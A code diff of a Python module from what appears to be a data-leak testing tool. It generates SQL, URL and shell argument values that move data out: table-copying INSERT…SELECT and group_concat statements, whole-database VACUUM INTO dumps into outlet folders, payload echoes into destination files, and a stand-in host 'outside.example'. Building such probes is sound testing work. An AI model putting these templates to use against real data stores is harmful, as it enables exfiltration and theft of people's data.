@@ -1,33 +1,38 @@
 """What to write in an argument that holds SQL, a URL, a shell command or code, to move data."""
 
 import posixpath
-import re
 import shlex
 from collections.abc import Iterator
 
 from leakset.calls.forms import Slot
 from leakset.calls.moves import PAYLOAD
 from leakset.calls.places import NEW_TABLE, Places, rooted
+from leakset.calls.rows import CARRIED, name_of
 from leakset_base.calls.probes import Table
 from leakset_base.calls.templates import literal
-from leakset_base.databases import quoted
 
 ELSEWHERE = "outside.example"
 _MOST_TABLES = 12
 
 
 def _name(name: str) -> str:
-    return name if re.fullmatch(r"[A-Za-z_]\w*", name) else literal(quoted(name))
+    return literal(name_of(name))
 
 
-def _columns(table: Table) -> list[str]:
-    """Those that are worth filling. A key numbers itself."""
-    return [_name(each) for each in table.columns if each.lower() not in ("id", "rowid")] or ["id"]
+def _insert(table: Table, value: str, source: str = "") -> str:
+    """With no row that is known to be accepted, every column but a key gets the value."""
+    row = dict(table.row) or {each: CARRIED for each in table.columns if each.lower() not in ("id", "rowid")}
+    values = ", ".join(literal(each).replace(CARRIED, value) for each in row.values())
+    start = f"INSERT INTO {_name(table.name)} ({', '.join(map(_name, row))})"
+    return f"{start} SELECT {values} {source}" if source else f"{start} VALUES ({values})"
 
 
-def _insert(table: Table, value: str) -> tuple[str, str]:
-    columns = _columns(table)
-    return f"INSERT INTO {_name(table.name)} ({', '.join(columns)})", ", ".join([value] * len(columns))
+def before(statement: str, places: Places) -> list[str]:
+    """The statements that make the parents of a row."""
+    for table in places.tables.values():
+        if table.parents and statement.startswith(f"INSERT INTO {_name(table.name)} ("):
+            return list(map(literal, table.parents))
+    return []
 
 
 def _addresses(places: Places) -> list[str]:
@@ -40,7 +45,7 @@ def carrying(slot: Slot, places: Places) -> Iterator[str]:
         yield from (each + "/?q={{payload|url}}" for each in _addresses(places))
     elif slot.kind == "sql":
         for table in list(places.tables.values())[:_MOST_TABLES]:
-            yield "{} VALUES ({})".format(*_insert(table, "'{{payload|sql}}'"))
+            yield _insert(table, "'{{payload|sql}}'")
         yield f"CREATE TABLE {NEW_TABLE} AS SELECT '{{{{payload|sql}}}}' AS v"
     elif slot.kind == "shell":
         yield from (f"echo '{PAYLOAD}' > {_word(each)}" for each in places.destinations)
@@ -68,7 +73,9 @@ def taking(slot: Slot, place: str, places: Places) -> Iterator[str]:
         source = f"FROM {_name(table.name)}"
         yield from (f"SELECT * {source}", f"SELECT hex({row}) {source}")
         for other in [each for each in places.tables.values() if each != table][:_MOST_TABLES]:
-            yield "{} SELECT {} {}".format(*_insert(other, row), source)
+            yield _insert(other, f"group_concat({row}, ' ')", source)
+            if places.is_outlet(other):  # a whole table may be too long for it
+                yield from (_insert(other, literal(each)) for each in table.holders)
         yield f"CREATE TABLE {NEW_TABLE} AS SELECT {row} AS v {source}"
         folders = [*places.outlet_folders, *places.repositories]
         yield from (f"VACUUM INTO '{rooted(posixpath.join(each, 'note.txt'))}'" for each in folders)
